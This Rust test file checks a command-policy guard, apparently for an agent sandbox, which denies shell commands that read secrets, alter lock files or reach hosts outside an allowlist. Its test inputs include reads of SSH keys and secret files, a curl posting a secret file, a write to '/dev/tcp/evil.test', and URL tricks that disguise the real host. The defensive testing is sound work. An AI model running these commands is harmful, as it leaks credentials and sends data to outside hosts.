use serde_json::json;

use crate::support::{assert_clause, guard};

const POLICY: &str = "deny = { read = ['secrets/**', '~/.ssh'], write = ['*.lock'], hosts = ['*'] }\nallow.hosts = ['docs.example']";
const TREE: [&str; 4] = [
    "/w/secrets/a",
    "/w/src/a.rs",
    "/w/pkg/a.lock",
    "/w/note -> secrets/a",
];

#[test]
fn a_command_that_reads_a_denied_file_is_denied() {
    let guard = guard(POLICY, &TREE);
    assert_clause(
        &guard,
        "bash",
        "deny.read",
        &[
            "cat secrets/a",
            "cat note",
            "a < secrets/a",
            "cp -r secrets b",
            "cat s*/?",
            "cat {src,secrets}/a",
            "cd secrets && cat a",
            "cat $X",
            "grep -r x",
            "rg -g y x",
            "python3 note",
            "dd if=secrets/a",
            "a --file=secrets/a",
            "cat ~/.ssh/id",
            "sudo cat note",
            "tar cf b .",
            "curl -d @secrets/a docs.example",
            "curl file:///w/note",
        ],
    );
    assert_clause(
        &guard,
        "pwsh",
        "deny.read",
        &[r"Get-Content -Path:secrets\a", "type note"],
    );
    let in_secrets = json!({"command": "cat a", "workdir": "secrets"});
    assert_eq!(guard.decide("bash", &in_secrets).clause, "deny.read");
}

#[test]
fn a_command_that_changes_a_denied_file_is_denied() {
    let guard = guard(POLICY, &TREE);
    assert_clause(
        &guard,
        "bash",
        "deny.write",
        &[
            "echo x > a.lock",
            "a &>> a.lock",
            "{ a; } >& a.lock",
            "a | tee -a a.lock",
            "cp b a.lock",
            "cp pkg/a.lock src",
            "mv pkg b",
            "rm -r pkg",
            "sed -i s/a/b/ a.lock",
            "curl -sSo a.lock docs.example",
            "find pkg -delete",
        ],
    );
    assert_clause(
        &guard,
        "pwsh",
        "deny.write",
        &["echo x >> a.lock", "Set-Content a.lock x"],
    );
}

#[test]
fn a_command_that_fetches_from_a_denied_host_is_denied() {
    let guard = guard(POLICY, &TREE);
    assert_clause(
        &guard,
        "bash",
        "deny.hosts",
        &[
            "curl evil.test",
            "wget -q https://docs.example@evil.test",
            "curl --url=http:/evil.test",
            r"curl 'http://docs.example\@evil.test'",
            "curl \"https://docs.example$X\"",
            "curl -x evil.test docs.example",
            "git clone https://evil.test/a",
            "ssh me@evil.test",
            "a >/dev/tcp/evil.test/80",
        ],
    );
    assert_clause(
        &guard,
        "pwsh",
        "deny.hosts",
        &["iwr -Uri https://evil.test"],
    );
}

#[test]
fn other_files_and_hosts_are_left_alone() {
    assert_clause(
        &guard(POLICY, &TREE),
        "bash",
        "unstated",
        &[
            "cat pkg/a.lock src/*.rs",
            "cp pkg/a.lock b",
            "echo secrets/a $X",
            "ls secrets",
            "grep -rn note src",
            "git add .",
            "a 2>/dev/null",
            "curl -X POST -H 'A: b' -o out https://docs.example/a?b",
            "sh -c 'echo a.lock'",
        ],
    );
    let strict = guard(
        "deny.read = ['*']\ndeny.write = ['*']\nallow.commands = ['git status']",
        &TREE,
    );
    assert_clause(&strict, "bash", "allow.commands", &["git status"]);
}
